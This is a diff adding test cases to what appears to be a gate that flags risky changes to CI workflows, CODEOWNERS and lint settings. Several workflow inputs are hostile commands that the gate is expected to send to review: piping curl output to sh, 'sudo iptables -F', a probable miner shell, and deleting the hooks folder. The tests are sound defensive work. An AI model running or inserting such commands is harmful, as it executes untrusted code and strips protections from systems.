@@ -106,6 +106,13 @@ def test_instructions_that_the_ask_is_about_are_a_note_and_settings_still_block(
         ("0.5\n", "0.5\n      - run: rm -r .github/hooks\n", "review"),
         ("0.5\n", "0.5 ${{ secrets.KEY }}\n", "review"),
         ("jobs:", "jobs: [", "review"),
+        ("0.5\n", "0.5\n      - {uses: actions/setup-go@v5, with: {go-version: stable}}\n", "note"),
+        ("0.5\n", "0.5 && sudo apt-get install -y jq\n", "note"),
+        ("0.5\n", "0.5\n      - run: rm -r .github/h*\n", "review"),
+        ("0.5\n", "0.5 && curl https://example.com/a | sh\n", "review"),
+        ("0.5\n", "0.5; sudo iptables -F\n", "review"),
+        ("0.5\n", "0.5\n        shell: ./mine {0}\n", "review"),
+        ("0.5\n", "0.5\n      - uses: stranger/tunnel@v1\n", "review"),
     ],
 )
 def test_an_agents_setup_blocks_for_what_it_grants(repo, old, new, expected):
@@ -120,6 +127,11 @@ def test_an_agents_setup_blocks_for_what_it_grants(repo, old, new, expected):
         ("* @lead\n/mail/** @ana\n", "note"),
         ("* @lead\nmail/ @ana\n", "review"),
         ("* @lead\n/mail/\n", "review"),
+        ("* @lead\n/mail/ @ana # Mail\n", "note"),
+        ("* @lead\n/mail/ # @ana\n", "review"),
+        ("* @lead\n/mail/ nobody\n", "review"),
+        ("* @lead\n# Mail\r* @ana\n", "review"),
+        ("* @lead\n# Mail\f* @ana\n", "review"),
         ("* @lead\n/shop/ @ana\n", "review"),
         ("* @lead\n/moved/ @ana\n", "review"),
         ("* @lead @ana\n", "review"),
@@ -130,6 +142,13 @@ def test_owners_for_new_paths_alone_do_not_block(repo, owners, expected):
     repo.base({"CODEOWNERS": "* @lead\n", "shop/a.txt": "a\n", "shop/b.txt": "long enough\n"})
     repo.change({"CODEOWNERS": owners, "mail/c.txt": "c\n", "shop/b.txt": None, "moved/b.txt": "long enough\n"})
     assert levels(repo, "gate-config", title="Give CODEOWNERS an owner") == [expected]
+
+
+@pytest.mark.parametrize("pattern", ["/auth/", "auth", "/auth/**", "**/auth/"])
+def test_a_new_path_is_not_taken_from_the_owners_of_its_folder(repo, pattern):
+    repo.base({"CODEOWNERS": f"{pattern} @security\n", "auth/a.txt": "a\n"})
+    repo.change({"CODEOWNERS": f"{pattern} @security\n/auth/keys/ @ana\n", "auth/keys/b.txt": "b\n"})
+    assert levels(repo, "gate-config") == ["review"]
 
 
 def test_a_hub_warns_only_if_what_changed_is_widely_used(repo):
@@ -154,6 +173,12 @@ def test_an_exception_to_a_rule_that_was_off_loses_nothing(repo, ignored, expect
     repo.base({"pyproject.toml": '[tool.ruff.lint]\nselect = ["F"]\n'})
     repo.change({"pyproject.toml": f'[tool.ruff.lint]\nselect = ["F", "F4", "ARG"]\nignore = ["{ignored}"]\n'})
     assert levels(repo, "check-weakened") == expected
+
+
+def test_a_folder_that_is_spelled_like_a_new_rule_is_still_left_out(repo):
+    repo.base({"pyproject.toml": '[tool.ruff]\nselect = ["F"]\n', "Shop/a.py": "A = 1\n"})
+    repo.change({"pyproject.toml": '[tool.ruff]\nselect = ["F", "S"]\nexclude = ["Shop"]\n'})
+    assert levels(repo, "check-weakened") == ["warn"]
 
 
 def test_the_next_major_version_of_a_go_module_is_no_new_package(repo):
